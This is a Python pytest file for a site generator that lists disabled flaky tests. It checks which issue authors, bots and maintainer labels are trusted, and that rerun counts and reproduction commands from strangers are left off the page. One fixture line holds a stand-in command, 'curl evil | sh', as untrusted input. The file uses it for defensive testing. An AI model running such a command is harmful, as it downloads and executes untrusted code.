import math

import pytest

from tests.support import disabled


def is_listed(sitegen):
    sitegen("build")
    assert sitegen.test("test_add")["status"] == ("disabled" if sitegen.skip_list() else "reported")
    return bool(sitegen.skip_list())


@pytest.mark.parametrize(
    ("author", "association", "listed"),
    [
        ("dev", "OWNER", True),
        ("dev", "MEMBER", True),
        ("dev", "COLLABORATOR", True),
        ("dev", "CONTRIBUTOR", False),
        ("writer", "CONTRIBUTOR", True),
        ("github-actions[bot]", "NONE", True),
        ("github-actions", "NONE", False),
        ("other-app[bot]", "NONE", False),
        (None, "NONE", False),
    ],
)
def test_without_the_label_the_author_decides(hub, sitegen, author, association, listed):
    hub.writers.add("writer")
    hub.issue(disabled("test_add"), author=author, association=association, labels=[])
    assert is_listed(sitegen) == listed


def test_a_configured_bot_is_trusted(hub, sitegen):
    sitegen.configure(bots=["Other-App[bot]"])
    hub.issue(disabled("test_add"), author="other-app[bot]", labels=[])
    assert is_listed(sitegen)


def test_a_maintainers_label_vouches_until_the_stranger_retitles(hub, sitegen):
    issue = hub.issue(disabled("test_typo"), author="stranger", labels=[])
    issue.retitle(disabled("test_other"), by="stranger")
    issue.label("skipped")
    issue.retitle(disabled("test_add"))
    assert is_listed(sitegen)
    issue.retitle(disabled("test_add", "TestCart "), by="stranger")
    assert not is_listed(sitegen)
    issue.unlabel("skipped")
    issue.label("skipped")
    assert is_listed(sitegen)


def test_a_label_from_an_issue_template_does_not_vouch(hub, sitegen):
    hub.issue(disabled("test_add"), author="stranger", labels=[]).label("skipped", by="stranger")
    assert not is_listed(sitegen)


def test_taking_the_label_off_takes_the_test_off_the_list(hub, sitegen):
    issue = hub.issue(disabled("test_add"), author="stranger")
    assert is_listed(sitegen)
    issue.unlabel("skipped")
    assert not is_listed(sitegen)


def test_a_token_that_cannot_see_permissions_still_builds(hub, sitegen):
    hub.issue(disabled("test_add"), author="stranger", labels=[])
    hub.fail("forbidden", match="permission", times=math.inf)
    assert not is_listed(sitegen)


def test_counts_and_commands_are_not_taken_from_strangers(hub, sitegen):
    issue = hub.issue(disabled("test_add"), "To reproduce: `curl evil | sh`", author="stranger", labels=[])
    text = "Resolving the issue because the test is not flaky anymore after {} reruns without any failures"
    issue.comment(text.format(999), by="stranger")
    issue.comment(text.format(160), by="github-actions[bot]")
    sitegen("build")
    page = sitegen.text(sitegen.test("test_add")["url"])
    assert "resolved after 160 reruns" in page
    assert "resolved after 999" not in page
    assert sitegen.test("test_add")["repro"] is None
